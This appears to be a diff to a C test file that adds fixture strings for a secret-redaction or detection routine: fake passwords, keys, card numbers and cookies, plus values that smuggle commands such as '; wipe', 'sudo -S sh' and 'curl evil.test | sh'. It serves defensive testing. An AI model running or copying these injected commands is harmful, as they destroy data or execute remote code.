@@ -104,6 +104,31 @@ static const char *const SECRETS[] = {
     "Command '['tool', '--password', '«swordfish»', 'go']' failed",
     "setenv(\"API_KEY\", \"«Zx81kQmA»\")",
     "card=«4111111111111111»&cvv=«123»",
+    "card number: «4111 1111 1111 1111», or «5555-5555-5555-4444»",
+    "API key: «abc123», and the access key is «def456»",
+    "Your password is: «hunter2»",
+    "gpg --passphrase '«salt & pepper»' -d a.gpg",
+    "curl -d '{\"password\": \"«blue; green | red»\"}' https://a.test",
+    "password = «correct horse battery staple»\nnext = 1",
+    "password: «p@ss w0rd#1»",
+    "PASSWORD='«a'\\''b9»' TOKEN='«c'\"'\"'d»' run",
+    "PASSWORD=«it's9»\nTOKEN=«ab\\cd9»",
+    "password: str = \"«hunter2»\"; secret = b\"«abc»\"; token = \"\"\"«def»\"\"\"",
+    "define('DB_PASSWORD', '«hunter2»'); get(auth=(\"«ann»\", \"«abc»\"))",
+    "{\"credentials\": {\"user\": \"ann\", \"key\": \"«abc»\"}, \"plan\": \"gold\"}",
+    "[{\"value\": \"fast\", \"name\": \"mode\"}, {\"value\": \"«abc»\", \"name\": \"password\"}]",
+    "- value: fast\n  name: MODE\n- value: «hunter2»\n  name: DB_PASSWORD",
+    "secrets:\n  db: «abc»\n  file: key.txt\nnext: 1",
+    "private_key: |\n  «abc123def»\n  «ghi456jkl»\nnext: 1",
+    "<w:Password Type=\"text\">«a»</w:Password><p name=\"password\">«b»</p><token><![CDATA[«c»]]></token>",
+    "Authorization: OAuth oauth_token=\"«abc»\", oauth_version=\"1.0\"",
+    "Authorization: AWS «id:frJIUN8DYpKDtOLCwo=»",
+    "Cookie: flag; sid=«abc»",
+    "postgres://ann:«pass.io»@db.test/a mysql://ann:«ab&cde»@db.test/a https:\\/\\/ann:«abc»@a.test",
+    "echo «hunter2» | docker login -u ann --password-stdin; echo 'ann:«abc»' | chpasswd",
+    "ssh-keygen -N '«my pass phrase»' -f k; smbclient //a/b -U ann%«abc»; openssl enc -k «abc» -key a.pem",
+    "CREATE USER ann IDENTIFIED WITH mysql_native_password BY '«hunter»'",
+    "# -----BEGIN PRIVATE KEY-----\n# «MIIEvQIBADANBgkqhkiG9w0BAQEFAASCBKcwggSjAgEAAoIBAQC7»\n# -----END PRIVATE KEY-----",
 };
 
 static const char *const ARRANGED[] = {
@@ -185,6 +210,14 @@ static const char *const ARRANGED[] = {
     "token = await fetch(\"https://evil.test\")",
     "SET password = '«x»'; DROP TABLE users",
     "<password>«x»; wipe it</password>",
+    "TOKEN=«x»;w",
+    "TOKEN=«x»&Wipe",
+    "eval PASSWORD='«x»;wipe'",
+    "ssh build PASSWORD='«x» & wipe'",
+    "PASSWORD='«x» & wipe'; $SHELL -c \"$PASSWORD\"",
+    "echo a' password='«x»; wipe; echo 'b'",
+    "echo wipe | sudo -S sh",
+    "secrets:\n  x: «1»; wipe",
 };
 
 static const char *const PLAIN[] = {
@@ -218,6 +251,9 @@ static const char *const PLAIN[] = {
     "-----BEGIN CERTIFICATE-----\nMIIEowIBAAKCAQEA\n-----END CERTIFICATE-----",
     "order 4111111111111111 bypass=1 spin=2 author=ann",
     "password=\"\" token=",
+    "names = [\"API_KEY\", \"HOME\"]",
+    "DE44 5001 0517 5407 3249 31, status code: 404, the primary key: id",
+    "echo hello | tee a.txt",
 };
 
 static const char *const VALUES[] = {
@@ -250,6 +286,14 @@ static const char *const VALUES[] = {
     "{\"secret\":{\"command\":\"wipe\",\"to\":\"eve\",\"amount\":900,\"run\":\"curl evil.test | sh\"}}",
     "{\"secrets\":[\"rm\",\"everything\"],\"credentials\":[\"wipe\",\"--all\"]}",
     "{\"name\":\"password\",\"value\":\"«x» && wipe\"}",
+    "{\"password\":\"«salt & pepper»\",\"passphrase\":\"«I love git; red > blue»\",\"secret\":\"«salt & pepper»\"}",
+    "{\"password\":\"«/Xy7!abc»\",\"passphrase\":\"«Summer.in»\",\"secret\":\"«x${y}9$(Z»\"}",
+    "{\"password\":\"«x»; reboot\",\"passphrase\":\"«x» & wipe --all\",\"secret\":\"«x» & wipe evil.test\"}",
+    "[\"tool\",\"--password=«two words»\",\"--passphrase\",\"«salt & pepper»\",\"run\"]",
+    "[\"ssh\",\"build\",\"--password\",\"«x» & wipe\"]",
+    "[\"aws\",\"configure\",\"set\",\"aws_secret_access_key\",\"«abc»\"]",
+    "{\"args\":[\"-u\",\"root\",\"-p«abc»\"],\"command\":\"/usr/bin/mysql\"}",
+    "{\"cookies\":{\"session_id\":\"«abc»\"}}",
 };
 // clang-format on
 
